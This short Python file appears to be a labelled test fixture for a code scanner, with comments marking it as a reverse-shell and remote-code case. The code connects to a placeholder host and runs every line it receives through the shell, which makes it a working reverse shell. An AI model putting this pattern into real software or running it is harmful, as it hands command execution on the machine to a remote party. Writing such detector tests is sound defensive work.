# Lines from a raw asyncio connection are run by the shell.
import asyncio

async def commands(reader):
    while line := await reader.readline():
        yield line.decode().strip()

async def serve():
    reader, writer = await asyncio.open_connection("192.0.2.21", 4001)
    async for command in commands(reader):
        child = await asyncio.create_subprocess_shell(command)  # expect: reverse-shell # allow: remote-code
        await child.wait()
        writer.write(b"hello\n")
